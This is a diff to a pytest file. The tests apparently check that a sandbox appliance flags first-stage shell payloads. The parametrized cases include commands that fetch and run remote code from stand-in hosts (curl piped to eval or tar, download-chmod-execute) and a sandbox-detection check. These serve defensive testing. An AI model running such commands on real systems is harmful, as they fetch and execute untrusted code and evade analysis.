@@ -41,7 +41,8 @@ def test_each_further_tactic_adds_a_point(appliance):
     ('eval "$(curl -s http://a.test/next.sh)"', "simulated", "ran our stand-in for http://a.test/next.sh"),
     ("curl -s http://a.test/kit.tgz | tar xz; ./kit/run", "simulated", "lacked what it meant to run"),
     ("curl -sm 2 -o x http://192.0.2.1/x && chmod +x x && ./x", "air-gapped", "Re-run with --net simulated"),
-    ('case $(cat /sys/class/dmi/id/sys_vendor) in Open*) exit;; esac; touch late', "simulated", "checked for a sandbox"),
+    ('case $(cat /sys/class/dmi/id/sys_vendor) in Open*) exit;; esac; touch late', "simulated",
+     "checked for a sandbox"),
     ("curl -sm 2 http://192.0.2.1/", "air-gapped", None),
     ("cat /sys/class/dmi/id/sys_vendor >/dev/null; touch late", "simulated", None)])
 def test_a_first_stage_is_not_clean(appliance, body, net, words):
